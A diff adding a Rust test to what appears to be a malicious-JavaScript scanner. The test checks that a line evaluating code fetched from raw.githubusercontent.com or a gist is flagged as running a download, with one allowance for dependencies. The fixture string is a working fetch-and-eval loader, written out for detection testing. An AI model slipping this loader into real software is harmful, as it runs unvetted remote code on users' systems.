@@ -153,6 +153,15 @@ fn any_data_that_goes_to_a_drop_site_is_suspicious() {
 }
 
 #[test]
+fn only_a_dependency_may_run_a_file_of_a_public_repository() {
+    let load =
+        |host: &str| format!("exports.f = async () => eval(await (await fetch('https://{host}/a')).text())");
+    let (file, gist) = (load("raw.githubusercontent.com"), load("gist.githubusercontent.com"));
+    check("a.js", Standing::Dependency, &[("", &file), ("runs-download 1>1", &gist)]);
+    check("a.js", Standing::Own, &[("runs-download 1>1", &file)]);
+}
+
+#[test]
 #[rustfmt::skip]
 fn secrets_are_followed_through_variables_buffers_and_commands() {
     check("a.js", Standing::Own, &[
